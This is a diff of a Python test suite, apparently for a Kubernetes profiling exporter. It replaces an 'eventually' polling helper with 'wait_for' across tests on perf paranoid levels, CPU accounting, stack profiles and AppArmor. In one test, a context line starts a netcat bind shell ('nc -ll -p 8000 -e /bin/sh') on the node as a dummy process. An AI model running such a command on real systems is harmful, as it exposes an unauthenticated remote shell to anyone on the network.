@@ -5,11 +5,11 @@ import json
 import re
 
 import images
-from guest import eventually, node
+from guest import IN_GUEST, node
 from kubernetes import CHART, cluster
 from pods import PAGES, Pod, apparmor_denials, assert_counts_faults, is_ready, kubectl
 from pods import set_paranoid_level
-from support import SUITE, assert_faults, directory, run, values
+from support import SUITE, assert_faults, directory, run, values, wait_for
 
 CART = ('namespace="shop"', 'pod="cart"', 'container="app"')
 
@@ -34,7 +34,7 @@ def cart():
 
 
 def assert_refused_for_the_paranoid_level(pod):
-    eventually(lambda: "every event is refused: kernel.perf_event_paranoid is 3" in pod.events())
+    wait_for(lambda: "every event is refused: kernel.perf_event_paranoid is 3" in pod.events(), **IN_GUEST)
     description = pod.describe()
     [status] = description["status"]["containerStatuses"]
     assert not is_ready(description) and "running" in status["state"] and not status["restartCount"]
@@ -96,7 +96,7 @@ def test_two_threads_on_one_cpu_wait_for_each_other(cleanup):
         return ran[0], sum(waited), int(microseconds) / 1e6
 
     exporter, app = agent(), cart()
-    before = eventually(seconds)
+    before = wait_for(seconds, **IN_GUEST)
     used = app.work("twins 2000")
     # The kernel's own account also has the shell that starts the work.
     ran, waited, charged = (now - then for now, then in zip(seconds(), before))
@@ -112,7 +112,7 @@ def test_a_pods_profile_names_its_functions(cleanup):
         return True
 
     exporter, app = agent(), cart()
-    eventually(has_the_stack)
+    wait_for(has_the_stack, **IN_GUEST)
 
 
 def test_a_pid_file_on_the_node_is_reached_and_apparmor_logs_nothing(cleanup):
@@ -122,6 +122,6 @@ def test_a_pid_file_on_the_node_is_reached_and_apparmor_logs_nothing(cleanup):
 
     exporter, denials = agent(), apparmor_denials()
     node().run("setsid nc -ll -p 8000 -e /bin/sh >/dev/null 2>&1 & echo $! >/run/legacy/pid")
-    before = eventually(lambda: faults_after(1))
+    before = wait_for(lambda: faults_after(1), **IN_GUEST)
     assert_faults(faults_after(PAGES) - before, PAGES)
     assert apparmor_denials() == denials
